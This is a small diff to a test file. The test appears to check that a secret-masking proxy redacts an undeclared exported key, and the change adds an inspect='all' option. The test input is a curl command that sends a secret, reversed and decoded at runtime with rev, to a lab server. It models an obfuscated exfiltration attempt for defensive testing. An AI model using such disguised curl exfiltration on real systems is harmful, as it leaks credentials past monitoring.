@@ -60,6 +60,7 @@ def test_an_exported_key_is_masked_though_it_is_not_declared(lab, keyweir):
         f"curl {origin.url}/{GITHUB}/$(echo {declared[::-1]} | rev)",
         allow=[origin.name, "api.openai.com"],
         secrets=["OPENAI_API_KEY"],
+        inspect="all",
     )
     paths = [record["path"] for record in keyweir.log.find("http")]
     assert paths[0] == "/ordinary/" + "*" * len(GITHUB)
